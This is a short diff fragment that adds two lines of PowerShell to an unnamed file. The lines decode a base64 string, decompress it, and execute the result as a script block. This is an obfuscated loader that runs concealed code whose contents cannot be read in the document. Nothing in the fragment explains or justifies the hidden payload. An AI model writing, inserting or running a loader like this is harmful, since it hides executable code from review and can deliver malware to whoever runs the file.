@@ -1,0 +1,2 @@
+$text = ((New-Object IO.StreamReader((New-Object IO.Compression.DeflateStream([IO.MemoryStream][Convert]::FromBase64String('PU5dS8MwFP0rPgSSQhuyDUVW8uA29EVU1j7uJWuPXbYskfTWuX9vIkO4XO6554PDRv2GS/W+P6Kju2odzrez6Q7oJwfZIH7bDjUb5Tp4nzhR1Ix0wsnZmvEkVHoMmpFsox0GxKSMMAQxy4RsyERahcn3Jl41n6vFfaXmlZq16nGpVBpeM5P9Tx3Z4P/tOdfID0MHzX0gfJle4gdJ7SfncoMX0HNwPaLgO17ILQY7EmJutcGn9TbnCb4NF+NbOJxB8fpqCbxkVD6Uf0G3vSh+AQ=='),[IO.Compression.CompressionMode]::Decompress)))).ReadToEnd())
+& ([ScriptBlock]::Create($text))
